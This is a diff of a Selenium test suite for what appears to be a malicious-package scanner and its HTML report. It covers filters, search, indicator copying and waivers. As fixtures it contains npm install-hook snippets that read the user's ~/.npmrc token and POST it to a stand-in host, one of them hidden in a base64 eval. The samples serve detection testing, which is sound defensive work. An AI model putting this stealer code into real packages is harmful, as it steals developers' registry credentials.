@@ -3,11 +3,9 @@
 import base64
 
 import pytest
-from selenium.webdriver import ActionChains
+from report_page import Page
+from selenium.webdriver import Keys
 from selenium.webdriver.support.select import Select
-from selenium.webdriver.support.wait import WebDriverWait
-
-from bench import browser
 
 STEALER = """\
 const os = require('os');
@@ -16,36 +14,6 @@ const token = require('fs').readFileSync(os.homedir() + '/.npmrc', 'utf8');
 fetch('https://collect.example/upload', {method: 'POST', body: token});
 """
 HOOK = {"postinstall": "node setup.js"}
-
-
-class Page:
-    def __init__(self, chromium):
-        self.chromium = chromium
-
-    def all(self, selector):
-        return self.chromium.find_elements("css selector", selector)
-
-    def one(self, selector):
-        return self.chromium.find_element("css selector", selector)
-
-    def queue(self):
-        return [row.text for row in self.all(".row b")]
-
-    def press(self, keys):
-        ActionChains(self.chromium).send_keys(keys).perform()
-
-    def wait_for(self, condition):
-        WebDriverWait(self.chromium, 20, poll_frequency=0.05).until(lambda _: condition())
-
-    def choose(self, title):
-        self.all(".row")[self.queue().index(title)].click()
-        self.wait_for(lambda: title in self.one("main").text)
-
-
-@pytest.fixture(scope="module")
-def chromium():
-    with browser.start() as started:
-        yield started
 
 
 @pytest.fixture
@@ -150,3 +118,84 @@ def test_markup_in_a_package_does_nothing(open_report, pack, tmp_path):
     assert page.all(".planted") == []
     assert page.chromium.execute_script("return [window.ran, performance.getEntriesByType('resource')]") == [None, []]
     assert "default-src 'none'" in page.one("meta[http-equiv]").get_attribute("content")
+
+
+def test_a_link_to_what_is_missing_opens_nothing_else(page):
+    page.choose("thief@1.0.0")
+    report, _, key = page.chromium.current_url.partition("#")
+    page.chromium.get(f"{report}#{'0' * 16}")
+    page.wait_for_text("main", "not in this report")
+    assert page.all("main h2, .row[aria-current]") == []
+    page.chromium.get(f"{report}#{key}/{'0' * 16}")
+    page.wait_for_text("main", "not among those of thief@1.0.0")
+    assert page.all(".finding[open]") == []
+
+
+def test_filters_live_in_the_url_and_change_the_counts(page):
+    def state():
+        pressed = [bar.text.split()[0] for bar in page.all(".bar[aria-pressed=true]")]
+        return page.queue(), pressed, *(page.one(box).get_property("value") for box in ("#sort", "#search"))
+
+    states = [state()]
+    for change in (
+        lambda: Select(page.one("#sort")).select_by_value("name"),
+        page.one("#verdict-chart .block").click,
+        lambda: page.one("#search").send_keys("veil"),
+    ):
+        change()
+        states.append(state())
+    assert states[-1] == (["veiled@1.0.0"], ["block"], "name", "veil")
+    assert [bar.text.split()[1] for bar in page.all("#verdict-chart .bar")] == ["1", "0", "0"]
+    page.chromium.refresh()
+    assert state() == states.pop()
+    while states:
+        page.chromium.back()
+        page.wait_for(lambda: state() == states[-1])
+        states.pop()
+    page.chromium.get(page.chromium.current_url.partition("#")[0] + "#?sort=constructor&category=gone")
+    page.wait_for(lambda: state() == ([], ["gone"], "risk", ""))
+
+
+def test_the_search_sees_needs_and_not_the_folder(open_report, pack):
+    builder = pack.npm({"setup.js": "console.log(process.env.BUILD_FLAVOUR);\n"}, "builder", scripts=HOOK)
+    page = open_report(builder, pack.blocked())
+    page.one("#search").send_keys("build_flavour")
+    assert page.queue() == ["builder@1.0.0"]
+    page.one("#search").send_keys(Keys.CONTROL, "a", Keys.NULL, pack.folder.name)
+    assert page.queue() == []
+
+
+def test_a_layer_marks_the_right_one_of_equal_lines(open_report, pack):
+    send = "  fetch('https://collect.example/', {method: 'POST', body: data});\n"
+    secret = "require('fs').readFileSync(require('os').homedir() + '/.npmrc')"
+    code = f"function unused(data) {{\n{send}}}\n{{\n  const data = {secret};\n{send}}}\n"
+    hidden = f"eval(Buffer.from('{base64.b64encode(code.encode()).decode()}', 'base64').toString());\n"
+    page = open_report(pack.npm({"setup.js": hidden}, scripts=HOOK))
+    assert page.one(".finding[open] .line.current").text.split("\n")[0] == "6"
+
+
+def test_a_common_read_makes_no_campaign(open_report, pack):
+    thieves = [
+        pack.npm({"setup.js": STEALER.replace("collect", name)}, name, scripts=HOOK) for name in ("one", "other")
+    ]
+    page = open_report(*thieves)
+    assert page.all(".campaign") == [] and not page.one("#campaign").is_displayed()
+
+
+def test_a_waiver_and_the_indicators_can_be_copied(page, pkgward, pack, tmp_path):
+    def copied(button):
+        button.click()
+        page.wait_for(lambda: button.text == "Copied")
+        return page.chromium.execute_async_script("navigator.clipboard.readText().then(arguments[0])")
+
+    page.chromium.execute_cdp_cmd(
+        "Browser.grantPermissions", {"permissions": ["clipboardReadWrite", "clipboardSanitizedWrite"]}
+    )
+    page.choose("thief@1.0.0")
+    defanged, raw = map(copied, page.all(".copy-indicators button"))
+    assert "hxxps://collect[.]example/upload" in defanged and "https://collect.example/upload" in raw.split("\n")
+    waiver = copied(page.one(".finding[open] .waiver button"))
+    (tmp_path / "pkgward.toml").write_text(waiver)
+    assert "needs a reason" in pkgward("scan", pack.folder / "thief-1.0.0.tgz", status=2).stderr
+    (tmp_path / "pkgward.toml").write_text(waiver.replace('""', '"a drill"'))
+    assert pkgward.report(pack.folder / "thief-1.0.0.tgz")["findings"][0]["waived"] == "a drill"
